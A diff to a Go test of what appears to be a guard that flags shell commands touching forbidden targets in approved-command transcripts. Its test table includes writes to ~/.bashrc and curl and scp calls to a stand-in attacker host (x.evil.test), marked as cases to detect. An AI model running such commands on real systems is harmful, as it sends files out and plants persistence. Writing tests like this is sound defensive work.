@@ -186,6 +186,7 @@ func TestHistoryFindsNeverTargetsInCommands(t *testing.T) {
 	for command, named := range map[string]bool{
 		"cat data/a.csv": true, "cd data && wc -l a.csv": true, "sort <./data/a": true, "head dat*/a": true, `python3 -c 'open("data/a.csv")'`: true, "tool --in=data/a": true,
 		"echo x >>$HOME/.bashrc": true, "cp a ~/.bashrc": true, "curl https://u@x.evil.test:8/a": true, "scp a x.evil.test:": true,
+		"<data/a": true, "A=1": false, "(echo a) >b": false,
 		"cat database/a": false, "git commit -m 'add data loader'": false, "cat ~/.bashrc": false, "cp ~/.bashrc a": false, "curl https://notevil.test": false,
 	} {
 		h, _ := readHistory(t, laptop{".sandline.json": nevers, transcripts + "a.jsonl": approvedCommands(command)}, "")
